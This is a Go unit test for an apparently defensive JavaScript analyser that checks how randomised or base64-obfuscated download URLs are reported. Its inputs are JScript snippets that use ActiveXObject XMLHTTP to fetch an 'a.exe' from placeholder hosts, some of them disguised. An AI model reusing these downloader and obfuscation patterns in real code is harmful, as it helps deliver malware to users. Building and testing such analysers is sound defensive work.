package javascript

import (
	"slices"
	"strings"
	"testing"

	"tribunal/shared/code/effect"
)

func TestANameMadeByChanceIsUnknownAndAChoiceFromAListIsKept(t *testing.T) {
	const letters = `var n = ""; for (var i = 0; i < 8; i++) n += "abcdefghij".charAt(Math.floor(Math.random() * 10));`
	for address, want := range map[string]string{
		`"http://" + n + ".example.net/a.exe"`:                                         "http://<unknown>.example.net/a.exe",
		`"http://cdn.example.org/p?id=" + Math.floor(Math.random() * 1e9)`:             "http://cdn.example.org/p?id=<unknown>",
		`"http://cdn.example.org/" + new Date().getTime() + "/a.exe"`:                  "http://cdn.example.org/<unknown>/a.exe",
		`"http://" + atob(["Zmlyc3Q=", "b3RoZXI="][Math.random() * 2 | 0]) + ".test/"`: "http://first.test/ http://other.test/",
	} {
		record := Interpret(letters + `var x = new ActiveXObject("MSXML2.XMLHTTP"); x.open("GET", ` + address + `, false); x.send();`)
		at := slices.IndexFunc(record.Effects, func(e effect.Effect) bool { return e.Kind == effect.Fetches })
		if at < 0 || !slices.Contains(strings.Fields(want), record.Effects[at].Target) {
			t.Errorf("%s gave %v", address, record.Effects)
		}
		for _, text := range record.Texts {
			if strings.HasPrefix(text, "http") && !strings.Contains(want, text) {
				t.Errorf("%s left %q", address, text)
			}
		}
	}
}
